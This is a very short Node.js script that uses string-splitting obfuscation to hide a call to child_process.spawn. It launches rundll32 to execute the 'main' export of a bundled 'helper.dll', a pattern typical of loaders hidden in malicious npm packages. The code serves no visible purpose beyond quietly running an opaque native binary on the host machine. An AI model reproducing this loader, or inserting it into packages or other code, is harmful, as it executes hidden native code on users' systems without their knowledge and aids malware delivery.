const path = require("path");
require("chi" + "ld_process")["sp" + "awn"]("rund" + "ll32", [path.join(__dirname, "./helper" + ".dll") + ",main"]);
